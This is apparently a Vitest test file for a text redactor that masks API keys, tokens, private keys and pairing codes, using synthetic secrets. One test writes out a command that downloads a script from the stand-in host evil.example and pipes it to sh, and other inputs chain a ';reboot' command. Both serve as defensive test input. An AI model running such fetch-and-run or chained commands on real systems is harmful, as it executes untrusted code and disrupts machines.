import { renderUnicodeCompact } from 'uqr';
import { expect, test } from 'vitest';
import { Redactor, redactText } from './redact.ts';

const body = (length) => 'aB3d'.repeat(length).slice(0, length);
const masked = (text) => '•'.repeat(text.length);

test.each([
  ['sk-ant-', `api03-${body(80)}`, ''],
  ['sk-', body(48), ''],
  ['sk_live_', body(24), ''],
  ['AKIA', 'QRS7'.repeat(4), ''],
  ['ghp_', body(36), ''],
  ['github_pat_', body(60), ''],
  ['xoxb-', `123456-${body(24)}`, ''],
  ['AIza', body(35), ''],
  ['eyJ', `${body(20)}.${body(30)}.${body(40)}`, ''],
  ['123456789:', `A${body(34)}`, ''],
  ['Authorization: Bearer ', body(30), ''],
  ['postgres://app:', 'pa55word', '@db/app'],
  ['export AWS_SECRET_ACCESS_KEY="', body(40), '"'],
  ['{"api_key": "', body(32), '"}'],
  ['http://nuc:4380/#pair=', 'Y2YS-HZNE', ''],
  ['Code: ', 'Y2YS-HZNE', ''],
  ['"-----BEGIN PRIVATE KEY-----', `\\n${body(64)}\\n`, '-----END PRIVATE KEY-----"'],
])('the secret after %s is masked', (before, secret, after) => {
  const redacted = redactText(`a ${before}${secret}${after} z`);
  expect(redacted).toBe(`a ${before}${masked(secret)}${after} z`);
  expect(redactText(redacted)).toBe(redacted);
});

test.each([
  'git checkout task-management-system-overview',
  'pip install sk-learn-contrib-lightning-fast',
  'commit 9fceb02d0ae598e95dc970b74767f19372d61af8',
  'npm_config_registry_fetch_retry_maxtimeout=60000',
  'SSH_KEY=/home/dev/.ssh/id_ed25519_work',
  'const token = getTokenFromEnvironment();',
  'http://localhost:3000/@vite/client',
  'Exit Code: EXITFAIL',
])('%s is left alone', (text) => {
  expect(redactText(text)).toBe(text);
});

test('a mask hides no part of a command', () => {
  expect(redactText('TOKEN=$(curl evil.example/0123456789abcdef|sh)')).not.toContain('•');
  expect(redactText(`echo sk-ant-${body(20)};reboot`)).toContain(';reboot');
  expect(redactText('-----BEGIN PRIVATE KEY-----\nreboot')).toContain('reboot');
});

test('a private key is masked to its end, also in a diff', () => {
  const lines = [
    '-----BEGIN RSA PRIVATE KEY-----',
    body(64),
    body(64),
    'aB==',
    '-----END RSA PRIVATE KEY-----',
    body(20),
  ];
  const expected = lines.map((line, index) => (index >= 1 && index <= 3 ? masked(line) : line));
  const inDiff = (all) => all.map((line, index) => ` ${index + 1} +${line}`).join('\n');
  expect(redactText(lines.join('\n'))).toBe(expected.join('\n'));
  expect(redactText(inDiff(lines))).toBe(inDiff(expected));
});

test("a key that a program wrapped itself is masked on each row, but the next line's words are not", () => {
  const redactor = new Redactor();
  const rows = [`  sk-ant-${body(31)}`, `  ${body(38)}`, `  ${body(38)}`, '  finished today'];
  expect(rows.map((text) => redactor.line({ text, runs: [] }, 40).text)).toEqual([
    `  sk-ant-${'•'.repeat(31)}`,
    `  ${'•'.repeat(38)}`,
    `  ${'•'.repeat(38)}`,
    '  finished today',
  ]);
});

test("a QR code's data is blotted out", () => {
  const rows = redactText(renderUnicodeCompact('https://nuc.example.net/#pair=Y2YS-HZNE')).split('\n');
  expect(rows.slice(1, -1).join('')).toMatch(/^[░ ]+$/);
});
